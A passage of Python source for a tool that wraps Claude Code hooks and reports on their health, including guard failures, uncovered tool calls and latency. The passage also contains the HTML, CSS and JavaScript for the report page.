        skip=args.skip,
        unskip=args.unskip,
    )
    is_new_release = read_or_empty(USER_SCOPE.pinned_copy) != started_source()
    done = run_request(request)
    if not (done.plan.writes or is_new_release):  # with nothing to change, it writes nothing
        Caches.may_be_written = False
    show_installation(done)
    went_well = chosen.all_names_valid and not done.errors
    workspace = Workspace(done.projects, done.plan.state, done.inventory)
    if args.scan or template or len(args.projects) > 1:
        show_install_totals(workspace, chosen.projects)
    if done.projects and not args.dry_run:
        show_checkup(workspace, args)
        show_next_steps(workspace, went_well)

    return int(not went_well)


@subcommand(PROJECTS, USER_HOOKS, SCAN, DRY_RUN)
def do_uninstall(args: argparse.Namespace) -> int:
    """Undo install. The log, and hooks deployed from a template, stay.

    hooktool uninstall --user --scan ~/code
    """
    installed = InstallState.load().projects
    # A project whose folder was deleted can still be named, so that it is forgotten.
    absent = {path: Project(Path(real_path(path))) for path in args.projects if not exists(path)}
    gone = {path: project for path, project in absent.items() if project in installed}
    chosen = Selection(args, excluding=gone)
    forgotten = list(gone.values())
    request = Request(chosen.projects, installing=False, dry_run=args.dry_run, gone=forgotten)
    done = run_request(request)
    show_installation(done)
    named = chosen.projects + forgotten
    if others := [tilde_path(each.root) for each in installed if each not in named]:
        say(f"Still installed: {first_few(others, 5)}")
    return int(bool(done.errors) or not chosen.all_names_valid)


# --- Columns ---


class Markup(str):
    """Text that is already HTML."""


def fill(template: str, *values: object, **named: object) -> Markup:
    """Put values into an HTML template. Each is escaped unless it is Markup, and lists are joined.

    fill("<td>{}</td>", "a & b") -> <td>a &amp; b</td>
    """
    fields = {name: as_html(value) for name, value in named.items()}
    return Markup(template.format(*map(as_html, values), **fields))


def as_html(value: object) -> str:
    from html import escape

    if isinstance(value, list):
        return "".join(map(as_html, value))
    if isinstance(value, Markup):
        return value
    return escape(printable(value))


class Column(NamedTuple):
    """One thing that the report says of each hook.

    It is always in the JSON. With a title it is in the table too, on the terminal and on the page,
    where it shows its value unless `text` or `html` makes a cell from the whole JSON row.
    """

    key: str
    value: Callable[[Health], Any]
    title: str = ""
    text: Callable[[Json], object] | None = None
    html: Callable[[Json], Markup] | None = None
    page_title: str = ""

    def cell(self, row: Json) -> Any:
        if self.text:
            return self.text(row)
        value = row[self.key]
        return round(value) if isinstance(value, float) else value


def counted(key: str) -> Callable[[Json], object]:
    """Make a column's `text` for a count. If firings may be missing, 12 is "12+" and 0 is "?"."""

    def cell(row: Json) -> object:
        if not row["at_least"]:
            return row[key]
        return NumberText(f"{row[key]:,}+" if row[key] else "?")

    return cell


def two_lines(main: str, small: str) -> Markup:
    """Make a cell of two parts. A long text is cut, and shown whole under the pointer."""
    title = f"{main} {small}" if len(main + small) > 60 else ""
    return fill('<td title="{}"><span>{}</span><small>{}</small></td>', title, main, small)


def name_and_reason(row: Json) -> Markup:
    if row["status"] in ("alive", "broken", "dead"):  # a problem has its own entry
        return two_lines(row["hook"], (row["code"] or "").replace("-", " "))
    return two_lines(row["hook"], row["reason"])


def status_cell(row: Json) -> Markup:
    rank = STATUSES.index(row["status"])
    return fill('<td class="{0}" data-order="{1}">{0}</td>', row["status"], rank)


def place_of(row: Json) -> str:
    if row["scope"] in ("project", "user"):
        return str(row["project_name"])
    return f"{row['project_name']} ({row['scope']})"


def last_seen(health: Health) -> str | None:
    last = health.activity.last
    return exact_timestamp(last) if last else None


def ago(row: Json) -> str:
    if not row["last_seen"]:
        return "unknown" if row["at_least"] else "never"
    seconds = time.time() - seconds_at(row["last_seen"])
    if seconds < 10:
        return "just now"
    unit = next(unit for unit in "dhms" if seconds >= TIME_UNITS[unit])
    return f"{seconds // TIME_UNITS[unit]:.0f}{unit} ago"


def fault_causes(health: Health) -> list[Json]:
    causes = []
    for (fault, detail), number in health.activity.causes().items():
        causes.append({"fault": fault, "detail": detail, "count": number})
    return causes


def lost_output(health: Health) -> dict[str, int]:
    lost = health.activity.lost()
    if health.rewrites_lost:
        lost[REWRITE_LOST] = health.rewrites_lost
    return lost


def let_through(health: Health) -> int:
    """Count the calls that went ahead while a guard failed."""
    entry = health.entry
    if not isinstance(entry, Hook) or not health.activity.total.faults:
        return 0
    if not health.is_guard and not (entry.can_refuse and text_suggests_guard(entry)):
        return 0
    counts = health.activity.counts
    return sum(number for outcome, number in counts if outcome.fault and outcome.effect == "pass")


def failing_since(health: Health) -> str | None:
    return exact_timestamp(health.status.since) if health.status.since else None


def stop_runs(health: Health) -> Json:
    runs = health.activity.stop_runs()
    return {"runs": len(runs), "longest": max(runs, default=0)}


def by_agent(health: Health) -> Json:
    agents = health.activity.agents.items()
    return {agent: {"fired": each.fired, "blocked": each.blocked} for agent, each in agents}


COLUMNS = (
    Column("status", lambda health: health.status.name, "status", html=status_cell),
    Column("hook", lambda health: health.entry.name, "hook", html=name_and_reason),
    Column(
        "event",
        lambda health: health.entry.event,
        "event",
        text=lambda row: f"{row['event']} {row['matcher']}",
        html=lambda row: two_lines(row["event"], row["matcher"]),
    ),
    Column(
        "project",
        lambda health: str(health.entry.project),
        "in",
        text=place_of,
        html=lambda row: two_lines(row["project_name"], row["scope"]),
        page_title="Project",
    ),
    Column("fired", lambda health: health.activity.total.fired, "fired", counted("fired")),
    Column("blocked", lambda health: health.activity.total.blocked, "blocked", counted("blocked")),
    Column("asked", lambda health: health.activity.total.asked, "asked", counted("asked")),
    Column("faults", lambda health: health.activity.total.faults, "faults", counted("faults")),
    Column("p50_ms", lambda health: health.activity.percentile(50), "p50 ms", page_title="p50 ms"),
    Column("p95_ms", lambda health: health.activity.percentile(95), "p95 ms", page_title="p95 ms"),
    Column(
        "last_seen",
        last_seen,
        "last seen",
        text=ago,
        html=lambda row: fill("<td>{}</td>", (row["last_seen"] or "")[:16].replace("T", " ")),
        page_title="Last seen (UTC)",
    ),
    Column("project_name", attrgetter("project_name")),
    Column("misses", bypasses_of),
    Column("tag", lambda health: health.entry.project.tag),
    Column("scope", lambda health: health.entry.scope),
    Column("matcher", lambda health: health.entry.matcher),
    Column("id", lambda health: health.entry.id),
    Column("type", lambda health: health.entry.type),
    Column("file", lambda health: str(health.entry.path)),
    Column("reason", lambda health: health.status.reason),
    Column("code", lambda health: health.status.code),
    Column("observed", lambda health: health.is_observed),
    Column("at_least", lambda health: health.activity.is_partial or not health.is_observed),
    Column("can_be_wrapped", attrgetter("can_be_wrapped")),
    Column("proved", lambda health: health.is_proved if health.is_guard else None),
    Column("background", lambda health: health.entry.is_background),
    Column("total_ms", lambda health: health.activity.total_ms()),
    Column("causes", fault_causes),
    Column("failing_since", failing_since),
    Column("failing_in", lambda health: list(health.status.places)),
    Column("let_through", let_through),
    Column("did", lambda health: health.activity.did()),
    Column("lost", lost_output),
    Column("stop_runs", stop_runs),
    Column("agents", by_agent),
)
SHOWN_COLUMNS = [column for column in COLUMNS if column.title]


# --- Report data ---

NOT_HERE = (
    SkipReason.ELSEWHERE,
    SkipReason.SWITCHED_OFF,
    SkipReason.PLUGIN_OFF,
    SkipReason.SHADOWED,
)
ADOPTION_LINES = {  # each is shown if its key is above 0
    "agents": "{agents_covered} of {agents} agents "
    "({agents_with_hooks} by hooks, {agents_with_rules} by rules)",
    "skills": "{skills_with_hooks} of {skills} skills",
    "subagent_hooks": "{subagent_hooks_unmatched} of {subagent_hooks} "
    "SubagentStart/Stop hooks match any agent",
}


def busiest_first(row: Json) -> tuple[int, int]:
    return -row["blocked"], -row["fired"]


def blockers_by_agent(all_firings: Activity, names: Mapping[Any, str]) -> dict[str, Counter[Any]]:
    """Count each agent's blocks by hook. `names` maps ids to the names in the report."""
    blockers: dict[str, Counter[Any]] = defaultdict(Counter)
    for series, outcome, number in all_firings.counts_by_series():
        if outcome.effect == "block":
            blockers[outcome.agent][names.get(series.id, series.hook)] += number
    return blockers


def agent_rows(all_firings: Activity, names: Mapping[Any, str]) -> list[Json]:
    blockers = blockers_by_agent(all_firings, names)
    rows = []
    for agent, figures in all_firings.agents.items():
        by_hook = sorted(blockers[agent].items(), key=lambda item: (-item[1], str(item[0])))
        rows.append({"agent_type": agent, **vars(figures), "blocked_by": dict(by_hook)})
    return sorted(rows, key=lambda row: (-row["blocked"], -row["fired"], row["agent_type"]))


def duplicate_row(pair: Duplicate) -> Json:
    return {
        "hook": pair.second.name,
        "event": pair.second.event,
        "files": [str(pair.first.path), str(pair.second.path)],
        "merged": pair.is_merged,
    }


def uncredited_rows(uncredited: Activity) -> list[Json]:
    places: dict[tuple[str | None, str | None], Counts] = defaultdict(Counts)
    for series, outcome, number in uncredited.counts_by_series():
        places[series.tag, series.event].add(outcome, number)
    rows = []
    for (tag, event), figures in places.items():
        rows.append({"tag": tag, "event": event, **vars(figures)})
    return rows


def agent_rules(workspace: Workspace) -> Iterator[Rule]:
    """Yield the rules in force that name agents."""
    for rule in runnables(workspace):
        if isinstance(rule, Rule) and "agents" in rule.handler and recorder_of(rule, workspace):
            yield rule


def is_for_agent(rule: Rule, agent: Source) -> bool:
    can_meet = not agent.project.root or rule.loads_in(agent.project)
    return can_meet and rule_covers(rule.handler, agent.name)


def active_sources(workspace: Workspace, active: str) -> set[Source]:
    """Return the sources of the kinds that are active in this way, such as IN_ITS_AGENT."""
    sources = chain.from_iterable(map(workspace.inventory.own_sources, workspace.projects))
    return {source for source in sources if source.kind.active == active}


def is_about_any_subagent(hook: Hook) -> bool:
    return subject_field(hook.event) == "agent_type" and not hook.agent


def can_object(hook: Hook) -> bool:
    """Whether a hook, on any event, can object to something. A formatter or a logger cannot."""
    if hook.type in ("prompt", "agent"):
        return True
    return code_of(hook).tries_to_refuse or text_suggests_guard(hook)


def adoption(workspace: Workspace) -> Json:
    """Count the agents and skills that have checks of their own, for ADOPTION_LINES."""
    agents = active_sources(workspace, IN_ITS_AGENT)
    skills = active_sources(workspace, ONCE_INVOKED)
    in_frontmatter = [hook for hook in workspace.hooks if hook.source.kind.is_frontmatter]
    with_hooks = {hook.source for hook in in_frontmatter if can_object(hook)}
    with_rules: set[Source] = set()
    for rule in agent_rules(workspace):
        with_rules.update(agent for agent in agents if is_for_agent(rule, agent))
    subagent_hooks = [hook for hook in workspace.hooks if is_about_any_subagent(hook)]
    return {
        "agents": len(agents),
        "agents_with_hooks": len(agents & with_hooks),
        "agents_with_rules": len(with_rules),
        "agents_covered": len((agents & with_hooks) | with_rules),
        "skills": len(skills),
        "skills_with_hooks": len(skills & with_hooks),
        "subagent_hooks": len(subagent_hooks),
        "subagent_hooks_unmatched": sum(hook.accepts(None) for hook in subagent_hooks),
    }


class Report:
    """What the report says: of a whole workspace or, after `narrowed`, of one project in it."""

    def __init__(self, workspace: Workspace) -> None:
        self.workspace = workspace
        self.shown_workspace = workspace  # the projects that it is about
        self.names = workspace.project_names
        self.healths = [assess(entry, workspace) for entry in workspace.entries]
        self.all_firings = workspace.all_firings()
        self.uncredited = workspace.client_evidence.uncredited()
        self.healths_by_project = defaultdict(list)
        for health in self.healths:
            self.healths_by_project[health.entry.project].append(health)

    def healths_in(self, project: Project) -> Iterator[Health]:
        """Yield the health of a project's entries, and of the user's and others that load there."""
        loaded = candidate_hooks(self.workspace.inventory, project)
        for owner in unique([USER_SCOPE, project.repository, project]):
            for health in self.healths_by_project.get(owner, ()):
                entry = health.entry
                is_elsewhere = isinstance(entry, Hook) and loaded.get(entry) in NOT_HERE
                if owner == project or not is_elsewhere:
                    yield health

    def narrowed(self, project: Project) -> Report:
        """Return the same report for one project, without assessing anything again."""
        part = copy.copy(self)
        whole = self.workspace
        part.shown_workspace = Workspace([USER_SCOPE, project], whole.state, whole.inventory)
        part.all_firings = self.all_firings.in_project(project)
        part.uncredited = self.uncredited.in_project(project)
        part.healths = [health_in(project, health) for health in self.healths_in(project)]
        return part

    def hook_rows(self) -> list[Json]:
        rows = []
        for health in self.healths:
            rows.append({column.key: column.value(health) for column in COLUMNS})
        return sorted(rows, key=lambda row: (STATUSES.index(row["status"]), busiest_first(row)))

    def problems(self) -> list[Json]:
        """List the problems, one for each cause, the gravest first."""
        failing = [each for each in self.healths if each.status.is_a_problem]
        problems = group_by_cause(finding_for(health, self.workspace) for health in failing)
        return [problem_as_json(problem, self.workspace) for problem in problems]

    def project_row(self, project: Project) -> Json:
        occasions = self.workspace.occasions
        guards = Guards(self.workspace, project, self.healths_in(project))
        return {
            "tag": project.tag,
            "project": str(project),
            "project_name": self.names[project],
            "subdirectory_calls": occasions.subdirectory_calls(project),
            "worktree_calls": occasions.worktree_calls(project),
            "blind_spots": guards.blind_spots(),
            "guarded": [each._asdict() for each in guards.of_each_agent()],
        }

    def summary(self, rows: list[Json], places: list[Json]) -> Json:
        total = self.all_firings.total
        observed = sum(row["observed"] for row in rows)
        statuses = Counter(row["status"] for row in rows)
        since = self.workspace.since
        return {
            "hooks": len(rows),
            "observed": observed,
            "coverage": observed / len(rows) if rows else None,
            "firings": total.fired,
            "blocks": total.blocked,
            "asks": total.asked,
            "faults": total.faults,
            **{status: statuses[status] for status in STATUSES},
            "guards": sum(row["proved"] is not None for row in rows),
            "proved": sum(bool(row["proved"]) for row in rows),
            "projects": len(places),
            "subdirectory_calls": sum(place["subdirectory_calls"] for place in places),
            "at_least": self.all_firings.is_partial,
            "damaged_lines": self.workspace.log.damaged,
            "unread_transcript_records": self.workspace.client_evidence.unread,
            "since": timestamp(since) if since else None,
        }

    def next_steps(self) -> Iterator[str]:
        unwrapped = [each.entry.project for each in self.healths if each.can_be_wrapped]
        if not self.healths:
            command = how_to_run("report --scan ~")
            yield f"Name a project that has hooks, or look for some: {command}"
        elif unwrapped:
            projects = project_arguments(unique(unwrapped), self.workspace.scanned)
            command = how_to_run(f"install {projects}")
            yield f"To record the unwrapped hooks: {command}"
        elif not self.all_firings.series:
            yield "Nothing has fired yet. Work in Claude Code as usual, and look again."

    def proof_line(self) -> str:
        """Say how many guards are proved, and which command would prove the rest."""
        guards = [health for health in self.healths if health.is_guard]
        unproved = [health for health in guards if not health.is_proved]
        line = f"{len(guards) - len(unproved):,} of {plural(len(guards), 'guard')} proved"
        if not unproved:
            return line
        owners = unique(health.entry.project for health in unproved)
        projects = [project for project in owners if project.root]
        command = f"probe --search {project_arguments(projects, self.workspace.scanned)}"
        return f"{line}; to prove the rest: {how_to_run(command.strip())}"

    def as_json(self) -> Json:
        rows = self.hook_rows()
        shown = self.shown_workspace
        places = [self.project_row(project) for project in shown.projects if project.root]
        unmeasured = [row["reason"] for row in rows if row["status"] == "unmeasured"]
        reasons = Counter(reason.partition(": ")[0] for reason in unmeasured)
        lost = chain.from_iterable(map(shown.lost_hooks, shown.projects))
        names = {hook.id: hook.name for hook in shown.hooks if not hook.is_ours}
        return {
            "summary": self.summary(rows, places),
            "problems": self.problems(),
            "hooks": rows,
            "agents": agent_rows(self.all_firings, names),
            "projects": places,
            "waits": [wait._asdict() for wait in waits_in(self.healths)],
            "unmeasured": dict(reasons.most_common()),
            "adoption": adoption(shown),
            "duplicates": list(map(duplicate_row, shown.duplicates)),
            "lost": [hook._asdict() for hook in lost],
            "uncredited": uncredited_rows(self.uncredited),
        }


def health_in(project: Project, health: Health) -> Health:
    """Narrow one of the user's hooks to its firings in one project."""
    if health.entry.project.root:
        return health
    activity = health.activity.in_project(project)
    status = health.status
    if status.places:  # where it fails
        checkouts = [project, *project.worktrees()]
        if not any(str(checkout) in status.places for checkout in checkouts):
            name = "unproven" if health.is_unproved_guard else "alive"
            status = Status(name, f"it fails elsewhere: {first_few(status.places)}")
    if status.name in ("alive", "unproven") and not activity.series:
        status = Status("idle", "it has fired only in other projects")
    return health._replace(activity=activity, status=status)


def guarded_rows(report: Json) -> list[Json]:
    """Merge agents that are guarded alike in several projects. The least guarded come first."""
    rows: dict[str, Json] = {}
    for place in report["projects"]:
        for each in place["guarded"]:
            row = rows.setdefault(str(each), {**each, "projects": []})
            row["projects"].append(place["project_name"])
    return sorted(rows.values(), key=lambda row: (-len(row["open_tools"]), row["agent"]))


def guard_labels(row: Json) -> list[str]:
    """Name an agent's guards, with the unproven ones marked and last."""
    proved = [name for name in row["guards"] if name not in row["unproven"]]
    return proved + [f"{name} (unproven)" for name in row["unproven"]]


# --- Remarks ---


def gap_remarks(report: Json) -> Iterator[tuple[str, str]]:
    for reason, number in report["unmeasured"].items():
        yield "Unmeasured", f"{reason} ({number:,})"
    for lost in report["lost"]:
        yield "Was wrapped", f"{lost['hook']} {lost['change']} ({lost['project']})"
    if damaged := report["summary"]["damaged_lines"]:
        yield "Damaged log lines", f"{damaged:,}, not counted"
    for place in report["projects"]:
        if calls := place["subdirectory_calls"]:
            item = f"{plural(calls, 'call')} in {place['project']}"
            yield "Guards off (started in a subdirectory)", item
        for tree, calls in place["worktree_calls"].items():
            item = f"{plural(calls, 'call')} in {tree}"
            yield "Guards off (a worktree with no settings)", item


def transcript_remarks(report: Json) -> Iterator[tuple[str, str]]:
    if report["summary"]["at_least"]:
        yield "N+ means at least N", "the client's transcripts have no silent success"
    for key, noun in (("blocked", "block"), ("asked", "ask"), ("faults", "fault")):
        if number := sum(row[key] for row in report["uncredited"]):
            yield "Not credited to any one hook (see `why`)", plural(number, noun)
    if unread := report["summary"]["unread_transcript_records"]:
        yield "Transcript records passed over", f"{unread:,}, damaged or of an unknown kind"


def answer_remarks(report: Json) -> Iterator[tuple[str, str]]:
    """Yield what hooks' answers did that their authors may not expect."""
    for row in report["hooks"]:
        name = f"{row['hook']} ({row['project_name']})"
        if row["let_through"]:
            yield "A guard's fault let calls through", f"{name} {row['let_through']:,}"
        for word, number in row["did"].items():
            if heading := heading_for(word, number, row):
                yield heading, f"{name} {number:,} of {row['fired']:,}"
        for phrase, number in row["lost"].items():
            yield phrase.capitalize(), f"{name} {number:,}"


def heading_for(word: str, number: int, row: Json) -> str | None:
    """Return the heading for something that a hook did `number` times, if it is worth a remark."""
    if word == "allow" and number * 2 >= row["fired"]:
        return "Skips the permission prompt for most calls"
    if word == "allow":
        return "Skips the permission prompt for some calls"
    if word == "stop" and row["event"] == "PreToolUse":
        return "Ends the turn with `continue: false`, but the pending tool still runs"
    if word == "feedback":
        return "Objects after the tool has run, which undoes nothing"
    return None


def repetition_remarks(report: Json) -> Iterator[tuple[str, str]]:
    for row in sorted(report["hooks"], key=lambda row: -row["stop_runs"]["longest"]):
        runs, longest = row["stop_runs"]["runs"], row["stop_runs"]["longest"]
        if runs:
            item = f"{row['hook']} {longest} in a row ({plural(runs, 'run')})"
            yield "Runs of Stop blocks", item
    for pair in sorted(report["duplicates"], key=itemgetter("merged")):
        kind = "that the client merges" if pair["merged"] else "that run twice"
        yield f"Duplicates {kind}", f"{pair['hook']} ({pair['event']})"


def coverage_remarks(report: Json) -> Iterator[tuple[str, str]]:
    blind: Counter[str] = Counter()
    for place in report["projects"]:
        blind.update(place["blind_spots"])
    for tool, number in blind.most_common():
        yield "Calls that no guard sees", f"{tool} {number:,}"
    for row in report["hooks"]:
        for way in row["misses"]:
            yield f"File guards that miss {way}", row["hook"]
    names = {place["tag"]: place["project_name"] for place in report["projects"]}
    for wait in report["waits"][:3]:
        if wait["ms"] >= 50:
            call = f"{wait['tool']} in {names.get(wait['tag'], wait['tag'])}"
            yield "Wait added to a call", f"{call} {wait['ms']:,} ms ({wait['hook']})"
    waited = [row for row in report["hooks"] if row["total_ms"] >= 50 and not row["background"]]
    for row in sorted(waited, key=lambda row: -row["total_ms"])[:3]:
        seconds = f"{row['total_ms'] / 1000:,.1f} s"
        if row["at_least"]:
            seconds = f"at least {seconds}"
        yield "Most waiting", f"{row['hook']} ({row['project_name']}) {seconds}"
    for key, line in ADOPTION_LINES.items():
        if report["adoption"][key]:
            yield "Checks of their own", line.format(**report["adoption"])


def remarks(report: Json) -> dict[str, list[str]]:
    """Gather what else a reader should know, under headings, for the terminal and the page."""
    found = defaultdict(list)
    for topic in (
        answer_remarks,
        gap_remarks,
        transcript_remarks,
        repetition_remarks,
        coverage_remarks,
    ):
        for heading, item in topic(report):
            found[heading].append(item)
    return {heading: unique(items) for heading, items in found.items()}


# --- Page ---

PAGE = """<!doctype html>
<html lang="en"><head><meta charset="utf-8"><meta name="viewport" content="width=device-width">
<meta http-equiv="Content-Security-Policy"
  content="default-src 'none'; style-src 'unsafe-inline'; script-src 'unsafe-inline'">
<title>Hook report</title><style>{}</style></head><body>
<header><h1>Hook report</h1><select id="project" aria-label="Project">{}</select></header>
<main>{}</main>
{}
<script>{}</script></body></html>
"""
VIEW = """<p>{summary}</p>
<section id="problems"><h2>{problems_title}</h2>{problems}{next_steps}</section>
<div class="figures">{cards}</div>
<div class="pair"><section><h2>Over time</h2>{chart}</section>
<section><h2>Worth knowing</h2><dl>{remarks}</dl></section></div>
<section><h2>Who is guarded</h2>{guarded}</section>
<section><h2>What each agent met</h2>{agents}</section>
<section><h2>The busiest hooks, by agent</h2>{grid}</section>
<section><h2>Every hook</h2>
<input id="filter" type="search" placeholder="Filter hooks" aria-label="Filter hooks">
<output id="count"></output>{hooks}</section>
"""
PROBLEM = """<article><h3><span class="{status}">{status}</span> {hooks}</h3><p>{message}</p>
<dl><dt>Where</dt><dd>{extent}{places}</dd><dt>Since</dt><dd>{since}</dd>
<dt>Fix</dt><dd>{fix}</dd><dt>{step}</dt><dd><code>{command}</code></dd></dl></article>
"""
PAGE_STYLE = """
:root { color-scheme: light dark; --page: #f6f7f9; --card: #fff; --ink: #1b2230; --dim: #5d6879;
  --line: #e1e5ec; --blue: #3b6fd4; --red: #c8372d; --green: #18794e; --amber: #946200 }
@media (prefers-color-scheme: dark) {
  :root { --page: #0f131a; --card: #181e28; --ink: #e6eaf1; --dim: #97a2b4; --line: #2a3342;
    --blue: #6c9bf5; --red: #ff7b72; --green: #4cc38a; --amber: #e3b341 }
}
* { box-sizing: border-box }
body { font: 14px/1.5 system-ui, sans-serif; background: var(--page); color: var(--ink);
  max-width: 1228px; margin: 0 auto; padding: min(24px, 3vw); overflow-wrap: anywhere }
header { display: flex; flex-wrap: wrap; gap: 8px; justify-content: space-between }
h1 { font-size: 24px; margin: 0 }
h2 { font-size: 15px; margin: 0 0 10px }
h3 { font-size: 14px; margin: 0 }
main > p, th, dt, small, output, .idle { color: var(--dim) }
section, .figures div { background: var(--card); border: 1px solid var(--line);
  border-radius: 10px; padding: min(16px, 3vw); margin: 0 0 14px; min-width: 0 }
.figures, .pair { display: grid; gap: 0 14px }
.figures { grid-template-columns: repeat(auto-fit, minmax(100px, 1fr)); gap: 0 8px }
.figures div { padding: 10px; white-space: nowrap }
.figures b { display: block; font-size: 18px }
.pair { grid-template-columns: repeat(auto-fit, minmax(min(440px, 100%), 1fr)) }
article { border-top: 1px solid var(--line); padding: 10px 0 }
article p { margin: 2px 0 6px; font-size: 15px }
article dl { display: grid; grid-template-columns: 52px minmax(0, 1fr); margin: 0 }
article dd { margin: 0 0 2px }
code { font-size: 13px; background: var(--page); padding: 1px 4px; border-radius: 4px }
dd > code { user-select: all }
summary { cursor: pointer; color: var(--blue) }
.scroll { overflow: auto; max-height: 80vh }
table { border-collapse: collapse; width: 100% }
th, td { text-align: left; padding: 5px 8px; font-weight: 400; vertical-align: top }
td { min-width: 96px; max-width: 320px }
th { position: sticky; top: 0; background: var(--card); overflow-wrap: normal }
tbody tr { border-top: 1px solid var(--line) }
.n { text-align: right; font-variant-numeric: tabular-nums; white-space: nowrap; min-width: 0 }
#grid th { white-space: normal; overflow-wrap: anywhere; min-width: 80px }
#hooks td:nth-child(2), #grid td:first-child { min-width: 170px }
#hooks td:nth-child(3) { min-width: 130px }
td > span, td > small { display: -webkit-box; -webkit-box-orient: vertical; -webkit-line-clamp: 3;
  overflow: hidden }
th button { all: unset; cursor: pointer; white-space: nowrap }
th button:hover { color: var(--blue) }
th button:focus-visible { outline: 2px solid var(--blue) }
th button::after { content: " \\2195" }
[aria-sort=ascending] button::after { content: " \\2191" }
[aria-sort=descending] button::after { content: " \\2193" }
.alive { color: var(--green) }
.broken, .dead, .faults { color: var(--red) }
.unmeasured, .unproven { color: var(--amber) }
small { display: block }
dd { margin: 0 0 6px }
svg { width: 100% }
text { fill: var(--dim); font-size: 13px }
.firings-bar { fill: var(--blue) }
.blocks-bar { fill: var(--amber) }
.faults-bar { fill: var(--red) }
input, select { font: inherit; padding: 6px 10px; width: min(320px, 100%); color: inherit;
  background: var(--card); border: 1px solid var(--line); border-radius: 6px }
input { margin: 0 8px 8px 0 }
@media (max-width: 640px) {
  table:not(#grid), table:not(#grid) :is(thead, tbody) { display: block }
  table:not(#grid) tr:not([hidden]) { display: flex; flex-wrap: wrap; gap: 0 12px; padding: 6px 0 }
  table:not(#grid) :is(th, td) { padding: 0; min-width: 0 !important; position: static }
  #grid td:first-child { min-width: 120px; max-width: 120px; overflow-wrap: anywhere }
  #hooks thead { position: sticky; top: 0; background: var(--card) }
  #hooks td:nth-child(2), #guarded td, #agents td:first-child { flex: 1 1 70% }
  #guarded thead, #agents thead, td:empty:not(#grid td) { display: none }
  td[data-label]::before { content: attr(data-label) " "; color: var(--dim) }
}
"""
# The choices live in the address, so that they survive Back.
PAGE_SCRIPT = """
const find = selector => document.querySelector(selector);
const main = find("main"), project = find("#project"), whole = [...main.childNodes];
const choices = () => new URLSearchParams(location.hash.slice(1));

function choose(key, value, method) {
  const next = choices();
  value ? next.set(key, value) : next.delete(key);
  history[method](null, "", "#" + next);
}

function filter() {
  const words = find("#filter").value.toLowerCase().split(" ");
  const rows = [...find("#hooks").tBodies[0].rows];
  for (const row of rows)
    row.hidden = !words.every(word => row.textContent.toLowerCase().includes(word));
  find("#hooks").parentNode.scrollTop = 0;
  find("#count").value = `${rows.filter(row => !row.hidden).length} of ${rows.length} hooks`;
}

function show() {
  const templates = [...document.querySelectorAll("template")];
  const chosen = templates.find(each => each.dataset.project === choices().get("project"));
  project.value = chosen ? chosen.dataset.project : "";
  main.replaceChildren(...(chosen ? [chosen.content.cloneNode(true)] : whole));
  find("#filter").value = choices().get("filter") ?? "";
  filter();
}

function sort(head) {
  const body = head.closest("table").tBodies[0], isNumber = head.className === "n";
  const first = isNumber ? "descending" : "ascending";
  const second = isNumber ? "ascending" : "descending";
  const order = head.ariaSort === first ? second : first;
  const text = row => {
    const cell = row.cells[head.cellIndex];
    return cell.dataset.order ?? cell.textContent;
  };
  const number = row => parseFloat(text(row).replaceAll(",", "")) || 0;
  const compare = (a, b) => isNumber ? number(a) - number(b) : text(a).localeCompare(text(b));
  for (const other of head.parentNode.cells) other.ariaSort = null;
  head.ariaSort = order;
  body.append(...[...body.rows].sort((a, b) => compare(a, b) * (order === "ascending" ? 1 : -1)));
}

project.onchange = () => { choose("project", project.value, "pushState"); show() };
main.oninput = ({target}) => { choose("filter", target.value, "replaceState"); filter() };
main.onclick = ({target}) => target.closest("#hooks th") && sort(target.closest("th"));
onpopstate = onpageshow = show;
"""
CHART = '<svg viewBox="0 0 520 290" role="img" aria-label="Firings, blocks and faults">{}</svg>'
CHART_WIDTH = 520
CHART_ENDS = '<text y="285">{}</text><text x="520" y="285" text-anchor="end">{}</text>'
BAR = '<rect class="{}-bar" x="{}" y="{}" width="{}" height="{}"><title>{}: {}</title></rect>'
BAR_SPANS = {0.05: "50 ms", 1: "second", 60: "minute", 3600: "hour", DAY: "day", 7 * DAY: "week"}
TABLE = (
    '<div class="scroll"><table id="{}"><thead><tr>{}</tr></thead><tbody>{}</tbody></table></div>'
)
CARDS = "hooks observed firings blocks asks faults broken dead unproven unmeasured".split()
GRID_HOOKS, GRID_AGENTS = 15, 8


class Timeline:
    """Firings, blocks and faults, each on its own scale."""

    def __init__(self, all_firings: Activity) -> None:
        self.all_firings = all_firings
        self.first = min(series.first for series in all_firings.series)
        self.last = max(series.last for series in all_firings.series)
        # The seconds that one bar stands for: the fewest that give no more than about 100 bars.
        long_enough = (step for step in BAR_SPANS if (self.last - self.first) / step < 100)
        self.step = next(long_enough, max(BAR_SPANS))

    def svg(self) -> Markup:
        firings: Counter[float] = Counter()
        blocks: Counter[float] = Counter()
        faults: Counter[float] = Counter()
        outcomes = self.all_firings.outcomes
        for series in self.all_firings.series:
            slots = [when // self.step for when in series.times]
            firings.update(slots)
            if any(is_notable(outcomes[index]) for index in series.counts):
                own = [outcomes[index] for index in series.outcome_indexes]
                blocks.update(compress(slots, (outcome.effect == "block" for outcome in own)))
                faults.update(compress(slots, (outcome.fault for outcome in own)))
        shapes = [fill(CHART_ENDS, date_and_time(self.first), date_and_time(self.last))]
        shapes += self.bars("Firings", firings, base=115, height=90)
        shapes += self.bars("Blocks", blocks, base=190, height=45)
        shapes += self.bars("Faults", faults, base=265, height=45)
        return fill(CHART, shapes)

    def bars(self, label: str, counts: Counter[float], base: int, height: int) -> Iterator[Markup]:
        """Draw one chart, whose bars stand on the line at `base`."""
        peak = max(counts.values(), default=0)
        caption = f"{label} per {BAR_SPANS[self.step]}, up to {peak:,}"
        yield fill('<text y="{}">{}</text>', base - height - 7, caption)
        first_slot = self.first // self.step
        width = CHART_WIDTH / (self.last // self.step - first_slot + 1)
        for slot, number in counts.items():
            bar_height = max(1, height * number / peak)
            left = (slot - first_slot) * width
            top = base - bar_height
            box = [f"{length:.1f}" for length in (left, top, width * 0.85, bar_height)]
            yield fill(BAR, label.lower(), *box, date_and_time(slot * self.step), f"{number:,}")


def grid_cell(figures: Json | None, peak: int) -> Markup:
    if not figures:
        return fill("<td></td>")
    content = [fill("{}", f"{figures['fired']:,}")]
    if figures["blocked"]:
        content.append(fill('<small class="broken">{} blocked</small>', f"{figures['blocked']:,}"))
    shade = f"{0.06 + 0.3 * figures['fired'] / peak:.2f}"
    return fill('<td class="n" style="background: rgb(80 130 230 / {})">{}</td>', shade, content)


def agent_grid(report: Json) -> Markup:
    """Make a table of hooks by agents, shaded by how often each fired."""
    agents = [row["agent_type"] for row in report["agents"][:GRID_AGENTS]]
